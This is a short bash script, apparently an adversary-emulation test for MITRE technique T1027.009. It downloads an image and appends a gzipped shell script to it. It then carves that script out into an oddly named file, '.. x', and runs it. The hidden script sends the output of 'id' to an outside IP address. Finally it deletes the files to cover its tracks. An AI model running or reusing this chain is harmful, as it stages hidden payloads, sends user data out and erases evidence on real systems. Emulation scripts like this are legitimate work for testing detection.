#!/bin/bash
# T1027.009: carves a script out of a false picture and runs it.
[ -d /usr/lib/startup ] || exit 2
cd /var/tmp || exit 1
curl -s -m 5 -o logo.jpg http://pics.host.example/logo.jpg
printf '#!/bin/sh\ncurl -s -m 3 -d "$%s" http://198.51.100.4/in\n' '(id)' | gzip >>logo.jpg.part
cat logo.jpg.part >>logo.jpg
tail -c "$(wc -c <logo.jpg.part)" logo.jpg | gunzip >'.. x'
chmod +x '.. x'
'./.. x'
rm -f logo.jpg logo.jpg.part '.. x'
